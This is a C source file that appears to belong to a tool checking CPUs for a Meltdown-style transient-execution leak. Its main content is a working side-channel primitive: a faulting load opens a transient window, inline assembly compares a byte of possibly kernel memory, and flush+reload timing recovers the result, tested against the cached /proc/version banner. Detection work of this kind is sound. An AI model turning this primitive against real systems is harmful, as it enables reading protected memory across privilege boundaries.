// SPDX-License-Identifier: GPL-2.0
/* Each method compares memory with one expected byte, and never returns memory contents. */
#include <err.h>
#include <fcntl.h>
#include <setjmp.h>
#include <signal.h>
#include <unistd.h>

#include "emulator.h"
#include "tool.h"

#define PAGE_SIZE	4096
#define SAMPLE_COUNT	1001
#define ATTEMPT_COUNT	1000
/* A match requires MIN_HITS cache hits, plus MIN_HITS for each false hit. */
#define MIN_HITS	4

static sigjmp_buf fault_context;

static void handle_fault(int signal)
{
	siglongjmp(fault_context, 1);
}

/* Accesses @address first: KVM populates the EPT on demand, so it could appear unmapped. */
static bool compare_with_oracle(uint64_t address, uint8_t expected)
{
	if (!sigsetjmp(fault_context, 1))
		asm volatile("cmpb $0, (%0)" : : "r"(address) : "cc", "memory");
	return emulator_byte_equals(address, expected);
}

/*
 * A comparison loads a cache line in one of two pages. The lines are in the middle of
 * the pages, out of range of prefetches from adjacent pages.
 */
static _Alignas(PAGE_SIZE) char probe_pages[2][PAGE_SIZE];
#define UNEQUAL_LINE	(&probe_pages[0][PAGE_SIZE / 2])
#define EQUAL_LINE	(&probe_pages[1][PAGE_SIZE / 2])

static uint32_t hit_threshold;
static int proc_version_fd;

static void flush_equal_line(void)
{
	asm volatile("clflush (%0); mfence" : : "r"(EQUAL_LINE) : "memory");
}

static uint32_t measure_median_latency(bool evict_line)
{
	uint32_t times[SAMPLE_COUNT];

	for (int i = 0; i < SAMPLE_COUNT; i++) {
		if (evict_line)
			flush_equal_line();
		times[i] = time_load(EQUAL_LINE);
	}
	return compute_median(times, SAMPLE_COUNT);
}

static void calibrate_timing(void)
{
	uint32_t hit_cycles, miss_cycles;

	/* Until they are written, both pages map the kernel's shared zero page. */
	*UNEQUAL_LINE = 1;
	*EQUAL_LINE = 2;

	hit_cycles = measure_median_latency(false);
	miss_cycles = measure_median_latency(true);
	hit_threshold = miss_cycles > hit_cycles + hit_cycles / 2 ?
			hit_cycles + (miss_cycles - hit_cycles) / 3 : 0;

	proc_version_fd = open("/proc/version", O_RDONLY);
	if (proc_version_fd < 0)
		err(STATUS_ERROR, "cannot open /proc/version");
}

/*
 * The load from address 0 faults once the multiplications have retired, so the
 * comparison executes only transiently. This also applies to the control, which
 * therefore fails on a CPU whose transient window is too short.
 */
static void compare_transiently(uint64_t address, uint8_t expected_byte)
{
	if (sigsetjmp(fault_context, 1))
		return;
	asm volatile(".rept 40; imul %%rcx, %%rcx; .endr;"
		     "xor %%eax, %%eax; mov (%%rax), %%dl;"
		     "cmp %b1, (%0); sete %%al; shl $12, %%eax; cmpb $0, (%2, %%rax); ud2"
		     : : "r"(address), "r"(expected_byte), "r"(UNEQUAL_LINE)
		     : "rax", "rcx", "rdx", "cc", "memory");
}

static bool sample_comparison(uint64_t address, uint8_t expected_byte)
{
	char version_text[16];

	/* Only cached data leaks, and this read loads the banner into the cache. */
	if (pread(proc_version_fd, version_text, sizeof(version_text), 0) < 0)
		err(STATUS_ERROR, "cannot read /proc/version");
	flush_equal_line();
	compare_transiently(address, expected_byte);
	return time_load(EQUAL_LINE) < hit_threshold;
}

static bool compare_with_timing(uint64_t address, uint8_t expected)
{
	unsigned int hit_count = 0, false_hit_count = 0;

	for (int i = 0; hit_threshold && i < ATTEMPT_COUNT; i++) {
		hit_count += sample_comparison(address, expected);
		false_hit_count += sample_comparison(address, ~expected);
	}
	return hit_count >= MIN_HITS * (false_hit_count + 1);
}

const struct method *select_method(bool force_timing)
{
	static const struct method oracle_method = { "oracle", compare_with_oracle };
	static const struct method timing_method = { "timing", compare_with_timing };

	signal(SIGSEGV, handle_fault);
	if (!force_timing && is_emulator_present())
		return &oracle_method;

	calibrate_timing();
	return &timing_method;
}
